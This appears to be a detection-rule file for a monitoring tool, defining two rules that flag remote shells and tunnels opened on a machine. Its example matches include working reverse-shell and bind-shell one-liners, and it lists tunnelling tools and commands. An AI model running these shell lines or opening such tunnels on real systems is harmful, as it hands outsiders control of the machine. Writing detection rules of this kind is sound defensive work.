title: A shell was connected to the network
id: 05f8b383-b9ec-478a-8dff-ad5fe0b40588
name: execution.remote_shell
status: stable
description: A reverse or bind shell gives whoever is at the other end control of the machine.
tags: [attack.t1059, attack.t1095]
custom_tags: [atlas.aml.t0072]
logsource: { product: telltale, category: action }
detection:
  selection:
    effect: remote_shell
  condition: selection
falsepositives:
  - A penetration test or a security exercise.
level: high
playbook: adr-remote-access
examples:
  match:
    - bash -i >& /dev/tcp/198.51.100.4/443 0>&1
    - nc -lp 4444 -e /bin/sh
  no_match:
    - nc -z db.example.org 5432
---
title: A tunnel into this machine was opened
id: c5fa1074-316d-4e5e-9b62-821c075a04e1
name: execution.tunnel
status: stable
description: A reverse forward or a tunnel service lets outsiders reach a local port or terminal.
tags: [attack.t1572, attack.t1219]
logsource: { product: telltale, category: action }
detection:
  forward:
    effect: tunnel
  service:
    - program: [tmate, frpc, gs-netcat, sshx, upterm, iodine, dnscat, ttyd, gotty, localtunnel]
    - invocation|startswith: [
        ngrok http, ngrok tcp, ngrok start, chisel client, chisel server, bore local, code tunnel, tailscale funnel,
        devtunnel host, cloudflared tunnel run, netsh interface portproxy add]
    - { program: cloudflared, options: --url }
    - { program: lt, options: [--port, -p] }
  condition: forward or service
falsepositives:
  - Testing a webhook against a local server.
level: medium
consent: lowers
playbook: adr-remote-access
examples:
  match:
    - ssh -R 80:localhost:3000 tunnel.example.net
    - ngrok http 3000
  no_match:
    - ssh -L 5432:db:5432 bastion.example.org
